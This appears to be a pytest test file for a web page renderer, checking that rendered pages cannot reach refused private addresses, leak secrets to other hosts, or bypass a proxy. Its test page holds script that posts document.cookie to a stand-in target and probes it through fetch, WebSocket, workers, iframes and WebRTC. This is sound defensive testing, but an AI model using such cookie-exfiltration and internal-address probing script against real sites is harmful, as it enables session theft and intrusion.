"""127.0.0.1 is allowed and 127.0.0.2 refused, unless a test allows it."""

import base64
import select
import socket

import aiohttp
import pytest

from pagelake.fetch.fetcher import FetchError
from tests.support.site import Reply, Site

SECRETS = {
    "cookies": {"session": "${env:SESSION}"},
    "request": {"headers": {"X-Key": "s3cret"}, "cookies": {"session": "s3cret"}},
}

REACHES_OUT = """<h1>Page</h1>
<script src="TARGET/script"></script><script src="/redirect"></script>
<link rel=stylesheet href="TARGET/style"><link rel=prefetch href="TARGET/prefetch">
<iframe src="TARGET/frame"></iframe><iframe src="/redirect"></iframe>
<a id=link href="TARGET/popup" target=_blank></a>
<script>
  fetch('TARGET/fetch', {credentials: 'include'});
  fetch('/redirect', {credentials: 'include', mode: 'no-cors'});
  fetch('TARGET/stolen', {method: 'POST', headers: {'Accept': 'text/' + document.cookie}});
  new WebSocket('TARGET/socket'.replace('http', 'ws'));
  new EventSource('TARGET/events').onerror = (e) => e.target.close();
  new Worker(URL.createObjectURL(new Blob(["fetch('TARGET/worker')"])));
  new SharedWorker(URL.createObjectURL(new Blob(["fetch('TARGET/shared')"])));
  link.click();
</script>"""
REACHED = {"/script", "/style", "/frame", "/redirected", "/fetch", "/socket", "/events", "/worker", "/shared"}


def reach_out(site, target):
    site.pages = {
        "/": REACHES_OUT.replace("TARGET", target),
        "/redirect": Reply("", 302, {"Location": f"{target}/redirected"}),
    }


@pytest.fixture(autouse=True)
def fresh(renderer):
    yield
    renderer.release()
    renderer.allowed = {"127.0.0.1"}


@pytest.fixture
def inside_name(monkeypatch):
    """A name that resolves to the refused address."""
    monkeypatch.setattr("aiohttp.connector.DefaultResolver", aiohttp.ThreadedResolver)
    resolve = socket.getaddrinfo
    monkeypatch.setattr(
        socket,
        "getaddrinfo",
        lambda host, *a, **k: resolve(host.replace("inside.test", "127.0.0.2"), *a, **k),
    )
    return "inside.test"


@pytest.mark.parametrize("by_name", [False, True])
def test_no_request_of_a_page_reaches_a_refused_address(renderer, site, other, inside_name, by_name):
    target = other.origin.replace("127.0.0.2", inside_name) if by_name else other.origin
    reach_out(site, target)
    assert renderer.texts(site.url(), "h1") == ["Page"]
    with pytest.raises(FetchError, match=r"refused: 127\.0\.0\.2 is a private address") as caught:
        renderer.fetch(f"{target}/")
    assert not caught.value.transient
    assert other.visits == []


def test_an_allowed_host_is_reached_in_all_those_ways_but_gets_no_secret(renderer, site, other):
    renderer.allowed.add("127.0.0.2")
    reach_out(site, other.origin)
    response = renderer.fetch(site.url(), **SECRETS)
    assert set(other.paths) >= REACHED
    assert "s3cret" not in f"{other.visits} {response}"
    for visit in site.visits:
        if visit.path in ("/", "/redirect"):
            assert visit.headers["x-key"] == "s3cret"
            assert visit.headers["cookie"] == "session=s3cret"


def test_a_secret_stays_off_other_ports_of_the_same_address(renderer, site):
    with Site() as neighbour:
        reach_out(site, neighbour.origin)
        renderer.fetch(site.url(), **SECRETS)
    assert set(neighbour.paths) >= REACHED
    assert "s3cret" not in str(neighbour.visits)


def test_a_cookie_that_is_no_secret_can_be_read_by_the_page(renderer, site):
    site.pages["/"] = "<h1 id=h></h1><script>h.textContent = document.cookie</script>"
    cookies = {"currency": "EUR"}
    assert renderer.texts(site.url(), "h1", cookies=cookies, request={"cookies": cookies}) == ["currency=EUR"]


def test_webrtc_reaches_no_refused_address(renderer, site):
    with socket.socket(type=socket.SOCK_DGRAM) as udp, socket.create_server(("127.0.0.2", 0)) as tcp:
        udp.bind(("127.0.0.2", 0))
        site.pages["/"] = f"""<h1 id=h>Calling</h1><script>
            const call = new RTCPeerConnection({{iceServers: [
              {{urls: 'stun:127.0.0.2:{udp.getsockname()[1]}'}},
              {{urls: 'turn:127.0.0.2:{tcp.getsockname()[1]}?transport=tcp',
                username: 'a', credential: 'b'}}]}});
            call.createDataChannel('d');
            call.setLocalDescription().then(() => setTimeout(() => h.textContent = 'Called', 1000));
            </script>"""
        assert renderer.texts(site.url(), "h1") == ["Called"]
        assert select.select([udp, tcp], [], [], 0)[0] == []


def test_state_lasts_for_a_turn_and_is_not_shared_between_hosts(renderer, site, other):
    renderer.allowed.add("127.0.0.2")
    counter = "<h1 id=h></h1><script>h.textContent = sessionStorage.n = +(sessionStorage.n ?? 0) + 1</script>"
    site.pages = {"/": counter, "/embed": f"<p>Text</p><script src={other.origin}/></script>"}
    other.pages["/"] = Reply(counter, headers={"Set-Cookie": "visited=1; SameSite=Lax"})
    counts = [renderer.texts(it.url(), "h1") for it in (site, other, site, other)]
    assert counts == [["1"], ["1"], ["2"], ["2"]]
    renderer.fetch(site.url("/embed"))
    assert ["cookie" in visit.headers for visit in other.visits] == [False, True, False]
    renderer.release()
    assert renderer.texts(site.url(), "h1") == ["1"]


def test_a_hosts_proxy_carries_its_pages_and_their_requests(renderer, site, other, monkeypatch):
    asked = []

    def refuse_tunnel(handler):
        asked.append((handler.path, handler.headers["Proxy-Authorization"]))
        handler.send_error(407)

    with Site() as proxy:
        monkeypatch.setattr(proxy._server.RequestHandlerClass, "do_CONNECT", refuse_tunnel, raising=False)
        page = f"<h1>By proxy</h1><script src=/s.js></script><script src={other.origin}/s.js></script>"
        page += f"<script src={site.origin.replace('http', 'https')}/s.js></script>"
        proxy.pages[site.url()] = page
        request = {"proxy": proxy.origin.replace("//", "//me:p%40ss@")}
        assert renderer.texts(site.url(), "h1", request=request) == ["By proxy"]
    login = "Basic " + base64.b64encode(b"me:p@ss").decode()
    assert proxy.paths == [site.url(), site.url("/s.js")]
    assert {visit.headers["proxy-authorization"] for visit in proxy.visits} == {login}
    assert set(asked) == {(site.origin.removeprefix("http://"), login)}
    assert site.visits == other.visits == []
